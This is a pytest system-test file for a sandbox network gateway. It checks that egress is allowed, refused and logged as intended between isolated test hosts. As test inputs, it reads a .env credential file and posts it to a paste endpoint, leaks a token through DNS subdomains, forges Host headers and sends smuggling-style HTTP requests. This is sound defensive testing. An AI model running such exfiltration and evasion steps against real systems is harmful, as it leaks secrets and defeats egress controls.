"""Real clients through the gateway, to servers in a namespace that has no route out."""

import contextlib
import http.client
import json
import os
import signal
import subprocess
import zipfile
from concurrent.futures import ThreadPoolExecutor

import pytest

from sandtrail.home.layout import connect_to
from tests.support import assert_one_clear_line, matching, new_trace, span_id, wait_for
from tests.system.network.world import HOST, OTHER, RESOLVER, WEB, started


def ways(*names):
    return pytest.mark.parametrize("networked", names, indirect=True)


transparently = ways("gvisor", "bubblewrap")
every_way = ways("gvisor", "bubblewrap", "rootless")


@pytest.fixture(scope="module")
def published(whole_world):
    www = whole_world.folder / "www"
    (www / "simple/tiny").mkdir(parents=True)
    with zipfile.ZipFile(www / "tiny-1-py3-none-any.whl", "w") as wheel:
        wheel.writestr("tiny.py", "")
        wheel.writestr(
            "tiny-1.dist-info/METADATA", "Metadata-Version: 2.1\nName: tiny\nVersion: 1\n"
        )
        wheel.writestr("tiny-1.dist-info/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\n")
        wheel.writestr("tiny-1.dist-info/RECORD", "")
    link = '<a href="https://files.web.test/tiny-1-py3-none-any.whl">tiny-1-py3-none-any.whl</a>'
    (www / "simple/tiny/index.html").write_text(link)
    script = """git init -q work; cd work; echo hi > file; git add file
        git -c user.name=a -c user.email=a@example.com commit -qm first
        git clone -q --bare . ../repo.git; git -C ../repo.git update-server-info"""
    subprocess.run(["sh", "-ec", script], cwd=www, check=True)


@every_way
def test_curl_pip_and_git_each_under_its_own_call(networked, published):
    trace_id, traceparent = new_trace()
    commands = [
        "head -c 2000000 /dev/zero | curl -fsS --data-binary @- 'http://other.test/paste?id=7'",
        "python3 -m pip install -q --disable-pip-version-check -t lib -i https://web.test/simple tiny",
        "git clone -q https://neighbour.test/repo.git",
    ]
    with networked.created("--allow=other.test:80,*.web.test,web.test,neighbour.test") as name:
        done = [
            networked("exec", name, f"--traceparent={traceparent(n)}", "--", "sh", "-c", command)
            for n, command in enumerate(commands, 1)
        ]
    assert [call.returncode for call in done] == [0, 0, 0], done
    assert "tcp to other.test:80, 2.0 MB sent" in done[0].stderr
    assert (networked.workspace / "lib/tiny.py").exists()
    assert (networked.workspace / "repo/file").exists()
    events = networked.json_lines("events", trace_id, "--kind=net")
    closed = matching(events, kind="net.close")
    assert {(e["domain"], e["address"], e["port"], e["span_id"], e["verdict"]) for e in closed} == {
        ("other.test", OTHER, 80, span_id(1), "allowed"),
        ("web.test", WEB, 443, span_id(2), "allowed"),
        ("files.web.test", WEB, 443, span_id(2), "allowed"),
        ("neighbour.test", WEB, 443, span_id(3), "allowed"),
    }
    assert all(e["bytes_received"] and e["duration_ns"] and e["pid"] for e in closed)
    assert matching(
        events, kind="net.dns", domain="other.test", answers=[OTHER], exe="/usr/bin/curl"
    )
    (post,) = matching(events, kind="net.http")
    assert (post["method"], post["url"]) == ("POST", "http://other.test/paste?id=7")
    assert (post["status"], post["bytes_sent"]) == (200, 2_000_000)
    assert networked.show(name)["complete"]
    answers = [networked("touched", name, host).returncode for host in ("web.test", "model.test")]
    assert answers == [0, 1]


@transparently
def test_raw_tcp_has_exact_bytes_whoever_speaks_first(networked):
    program = """
import socket
for port in (7, 22):
    s = socket.create_connection(('other.test', port))
    if port == 22: assert s.recv(99) == b'hello first\\n'
    s.sendall(b'x' * 5000); s.shutdown(socket.SHUT_WR)
    assert s.makefile('rb').read() == b'x' * 5000
"""
    closed = networked.python(program, "--allow=other.test").events("--kind=net.close")
    assert [(e["domain"], e["port"], e["bytes_sent"], e["bytes_received"]) for e in closed] == [
        ("other.test", 7, 5000, 5000),
        ("other.test", 22, 5000, 5012),
    ]


@ways("gvisor", "bubblewrap", "rootless")
def test_overlapping_calls_to_one_host_are_never_mixed_up(networked):
    trace_id, traceparent = new_trace()
    script = "for n in 1 2 3 4 5; do curl -fsS http://web.test/bytes/{}; done"
    with networked.created("--allow=web.test") as name, ThreadPoolExecutor(8) as pool:
        for n in range(1, 9):
            call = ["exec", name, f"--traceparent={traceparent(n)}", "--", "sh", "-c"]
            pool.submit(networked, *call, script.format(n))
    requests = networked.json_lines("events", name, "--kind=net.http")
    placed = [e for e in requests if e.get("span_id")]
    assert all(e["span_id"] == span_id(int(e["url"][-1])) for e in placed)
    assert len(requests) == 40 and {e["trace_id"] for e in requests} == {trace_id}
    assert len(placed) >= (40 if networked.backend == "bubblewrap" else 10)


@ways("gvisor", "bubblewrap", "rootless")
def test_what_is_not_allowed_is_refused_with_its_cure(networked, world):
    script = f"""
        for url in http://other.test https://web.test http://{OTHER} http://host.test:81; do
            curl -fs $url && echo reached $url
        done; :"""
    run = networked.shell(script, "--allow=web.test:80", "--allow=host.test")
    assert run.stdout == ""
    by_proxy = "is a proxy" in run.stderr
    cures = ["other.test" + ":80" * by_proxy, "web.test:443", f"{OTHER}:80", f"{HOST}:81"]
    assert [refusal["allow"] for refusal in run.account()["effects"]["refused"]] == cures
    assert all(f"--allow {cure}" in run.stderr for cure in cures[:3])
    assert world.seen("http") == [] and "other.test" not in {q["name"] for q in world.seen("dns")}
    assert [run.touched(host) for host in ("other.test", "web.test", OTHER)] == ["no"] * 3


@ways("gvisor", "bubblewrap", "rootless")
def test_a_forged_name_reaches_nothing(networked, world):
    script = f"""
        curl -fs --connect-to web.test:443:{OTHER}: https://web.test/bytes/1
        curl -fs --connect-to neighbour.test:443:web.test: https://neighbour.test/bytes/1
        curl -fs -H 'Host: web.test' http://{OTHER}/bytes/1
        curl -fs http://web.test/bytes/0 --next -fs -p -H 'Host: neighbour.test' http://web.test/bytes/1
        curl -fs -H 'Host: other.test' http://web.test/bytes/0"""
    run = networked.shell(script, "--allow=web.test", "--allow=other.test:80", status=None)
    assert run.stdout == ""
    assert [(r["path"], r["address"]) for r in world.seen("http")] == [("/bytes/0", WEB)] * 2
    refused = matching(run.events(), verdict="refused")
    assert [e["address"] for e in refused if e["kind"] == "net.close"][:3] == [OTHER, WEB, OTHER]
    assert matching(refused, kind="net.close", via="neighbour.test")
    assert matching(refused, kind="net.http", url="http://neighbour.test/bytes/1")


@transparently
def test_dns_is_answered_however_it_is_asked_and_nothing_else_gets_out(networked, world):
    program = f"""
import socket, struct
def question(name, kind):
    labels = b''.join(bytes([len(part)]) + part for part in name.encode().split(b'.'))
    return struct.pack('>6H', 7, 256, 1, 0, 0, 0) + labels + struct.pack('>BHH', 0, kind, 1)
udp = socket.socket(type=socket.SOCK_DGRAM); udp.settimeout(20)
for name, kind, wanted in [('WEB.test', 1, socket.inet_aton('{WEB}')), ('web.test', 16, b'some text'), ('data.other.test', 1, b'')]:
    udp.sendto(question(name, kind), ('{RESOLVER}', 53))
    answer, server = udp.recvfrom(512); assert answer.endswith(wanted) and server[0] == '{RESOLVER}'
udp.sendto(b'no question', ('{OTHER}', 53))
tcp, asked = socket.create_connection(('{OTHER}', 53)), question('web.test', 1)
tcp.sendall(struct.pack('>H', len(asked)) + asked); assert socket.inet_aton('{WEB}') in tcp.recv(512)
def fails(family, kind, address, protocol=0):
    try: s = socket.socket(family, kind, protocol); s.settimeout(20); s.connect(address); s.send(b'x'); s.recv(1)
    except OSError as error: assert error.errno, 'it was not refused at once'
    else: raise SystemExit(address)
fails(socket.AF_INET, socket.SOCK_DGRAM, ('{WEB}', 443))
fails(socket.AF_INET, socket.SOCK_DGRAM, ('{WEB}', 0), socket.IPPROTO_ICMP)
fails(socket.AF_INET6, socket.SOCK_STREAM, ('2001:db8::1', 80))
"""
    events = networked.python(program, "--allow=web.test").events("--kind=net")
    lookups = matching(events, kind="net.dns", exe=lambda exe: "python3" in exe)
    assert [(e["protocol"], e.get("domain"), e.get("answers"), e["verdict"]) for e in lookups] == [
        ("udp", "web.test", [WEB], "allowed"),
        ("udp", "web.test", ['"some text"'], "allowed"),
        ("udp", "data.other.test", None, "refused"),
        ("udp", None, None, "refused"),
        ("tcp", "web.test", [WEB], "allowed"),
    ]
    assert matching(events, kind="net.close", protocol="udp", domain="web.test", verdict="refused")
    assert matching(events, kind="net.connect", address="2001:db8::1", error=bool)
    assert world.seen("udp") == [] and {q["name"].lower() for q in world.seen("dns")} == {
        "web.test"
    }


@transparently
def test_an_open_network_leaves_out_the_host_and_other_sandboxes(networked, world):
    serve = ("python3", "-u", "-m", "http.server", "8123")
    wait = "until curl -so /dev/null localhost:8123; do sleep 0.1; done"
    with (
        started(*world.on_the_host(*serve, "-d", world.folder / "www")),
        networked.created("--network=open") as other,
    ):
        networked("exec", other, "--", "sh", "-c", f"{' '.join(serve)} >/dev/null 2>&1 & {wait}")
        hosts = f"{HOST} host.test localhost host.sandtrail.internal $(hostname -I)"
        script = f"for host in {hosts}; do curl -fs $host:8123 && echo $host; done; curl -fs other.test/bytes/1"
        run = networked.shell(script, "--network=open")
        named = networked.shell("curl -fsS host.sandtrail.internal:8123", "--allow=127.0.0.1:8123")
    assert run.stdout == "\0"
    assert len(matching(run.events(), kind="net.close", address=HOST, verdict="refused")) == 2
    assert matching(named.events(), kind="net.close", address="127.0.0.1", verdict="allowed")


def test_secrets_are_fingerprinted_and_kept_out(networked):
    token, password = "ghp_" + "madeUp0123" * 4, "made-up-password"
    script = f"""
        curl -s 'http://web.test/bytes/1?api_key={password}' -H 'Authorization: Bearer {password}'
        curl -s http://web.test/paste -d 'found {token}'; curl -s {token}.other.test; :"""
    run = networked.shell(script, "--allow=web.test")
    get, post = run.events("--kind=net.http")
    assert get["url"].startswith("http://web.test/bytes/1?api_key=[REDACTED:")
    assert len({mark.partition(":")[2] for mark in get["secrets"]}) == 1
    assert [mark.partition(":")[0] for mark in post["secrets"]] == ["github-token"]
    assert matching(run.events(), kind="net.dns", secrets=post["secrets"])
    everything = f"{run.events()} {run.stderr}".lower()
    assert token.lower() not in everything and password not in everything


@ways("gvisor", "rootless")
def test_a_corporate_proxy_is_used(networked, world):
    proxy = f"http://me:made-up@{OTHER}:3128"
    behind = networked.with_env(https_proxy=proxy, http_proxy=proxy, no_proxy="other.test")
    script = (
        "curl -fsS https://web.test/bytes/1 http://web.test/bytes/1 http://other.test/bytes/1; env"
    )
    run = behind.shell(script, "--allow=web.test,other.test")
    assert run.stdout.startswith("\0\0\0") and "made-up" not in run.stdout
    assert [(r["method"], r["target"], r["has_login"]) for r in world.seen("proxy")] == [
        ("CONNECT", "web.test:443", True),
        ("GET", "http://web.test/bytes/1", True),
    ]
    assert {q["name"] for q in world.seen("dns")} == {"other.test"}
    assert run.touched("web.test") == "yes"


def test_an_open_connection_is_in_the_account_and_a_dead_gateway_is_a_gap(networked):
    hold = "import socket, os, time; s = socket.create_connection(('web.test', 22)); s.recv(9); os.fork() or time.sleep(600)"
    with networked.created("--allow=web.test") as name:
        assert "tcp to web.test:22" in networked("exec", name, "--", "python3", "-c", hold).stderr
        answer = networked("touched", name, "web.test")
        assert answer.returncode == 3 and "is still open" in answer.stdout
        (gateway,) = networked.processes("sandtrail_runner.network.gateway")
        os.kill(gateway, signal.SIGKILL)
        wait_for(lambda: not networked.show(name)["complete"])
        assert networked("exec", name, "--", "curl", "-m9", f"{WEB}/bytes/1").stdout == ""
        assert networked("touched", name, "other.test").returncode == 3


@ways("gvisor")
def test_the_hosts_stack_is_announced_and_can_be_forbidden(networked, tmp_path):
    run = networked.run("true", options=["--network=open"])
    doctor = {c["check"]: c for c in networked.json_lines("doctor")}["network"]
    uses_it = doctor["status"] == "limited"
    assert (
        uses_it
        == ("weaker isolation" in run.stderr)
        == bool(run.account()["sandboxes"][0]["notes"])
    )
    if uses_it:
        (tmp_path / "config.toml").write_text("allow_host_stack = false")
        refused = networked.but(home=tmp_path)("run", "--network=open", "--", "true")
        assert_one_clear_line(refused, 125, "host_stack")


def test_odd_clients_neither_pass_unchecked_nor_break_the_gateway(networked, world):
    program = f"""
import socket, time
def send(*pieces, port=80):
    s = socket.create_connection(('web.test', port))
    try:
        for piece in pieces: s.sendall(piece); time.sleep(0.2)
        return s.recv(12)
    except OSError: return b''
too_long = bytes([0, 7, 1, 0, 0, 1, *[0] * 6]) + (b'\\x3f' + b'a' * 63) * 6 + bytes([0, 0, 1, 0, 1])
socket.socket(type=socket.SOCK_DGRAM).sendto(too_long, ('{RESOLVER}', 53))
assert b'200' not in send(b'PROPFIND /x', b' HTTP/1.1\\r\\nHost: neighbour.test\\r\\n\\r\\n')
assert b'403' in send(b'POST / HTTP/1.1\\r\\nHost: web.test\\r\\nContent-Length: 1\\r\\nTransfer-Encoding: chunked\\r\\n\\r\\n')
assert b'403' in send(b'GET / HTTP/1.1\\r\\nHost: other.test/.web.test\\r\\n\\r\\n')
assert b'200' in send('GET /bytes/1?é HTTP/1.1\\r\\nHost: web.test\\r\\n\\r\\n'.encode())
socket.gethostbyname('model.test'); send(b'raw', port=7)
"""
    run = networked.python(program, "--allow=web.test,*.web.test,model.test")
    assert [request["path"] for request in world.seen("http")] == ["/bytes/1?%C3%A9"]
    assert run.account()["complete"]
    assert [run.touched(host) for host in ("web.test/x", "model.test", "other.test")] == [
        "yes",
        "unknown",
        "no",
    ]


def test_a_flood_of_refused_datagrams_adds_up(networked):
    program = f"""
import socket
s = socket.socket(type=socket.SOCK_DGRAM)
for port in range(1000, 21000): s.sendto(bytes(1000), ('{WEB}', port))
"""
    events = networked.python(program, "--allow=web.test").events("--kind=net.close,gap")
    assert sum(event.get("lost", 1) for event in events) == 20_000


def test_the_rules_that_need_a_network_and_a_learned_policy(networked, tmp_path):
    (networked.workspace / ".env").write_text("ghp_" + "madeUp0123" * 4)
    calls = [
        ("curl -s web.test/paste -d plain", set()),
        ("curl -s other.test", {"egress-refused"}),
        ("cat .env; curl -s localhost:9", {"credential-read"}),
        ("curl -s web.test/bytes/1", set()),
        ("curl -s https://web.test/bytes/1", {"credential-then-connection"}),
        ("curl -s web.test/paste -d @.env", {"credential-read", "secret-sent"}),
    ]
    trace_id, traceparent = new_trace()
    with networked.created("--allow=web.test") as name:
        for number, (script, _) in enumerate(calls, 1):
            networked(
                "exec", name, f"--traceparent={traceparent(number)}", "--", "sh", "-c", script
            )
    findings = networked.json_lines("findings", trace_id)
    for number, (script, rules) in enumerate(calls, 1):
        assert {f["rule"] for f in matching(findings, span_id=span_id(number))} == rules, script
    (policy := tmp_path / "policy.toml").write_text(networked("policy", "learn", name).stdout)
    networked.shell("curl -fs web.test/bytes/1 && ! curl -s web.test:81", "--policy", policy)


@ways("gvisor", "rootless")
def test_the_dashboard_counts_each_connection_once(networked):
    script = "curl -s http://web.test http://web.test:81 http://other.test; curl -s http://web.test"
    run = networked.shell(script, "--allow=web.test:80")
    with contextlib.closing(http.client.HTTPConnection("sandtrail")) as daemon:
        run.account()  # which starts it
        daemon.sock = connect_to(networked.home / "daemon.sock")
        daemon.request("GET", f"/api/v1/views/overview?text={run.name}")
        rows = json.load(daemon.getresponse())["hosts"]["rows"]
    assert sorted((row["host"], row["outcome"], row["count"]) for row in rows) == [
        ("other.test", "refused", 1), ("web.test", "reached", 2), ("web.test", "refused", 1),
    ]  # fmt: skip
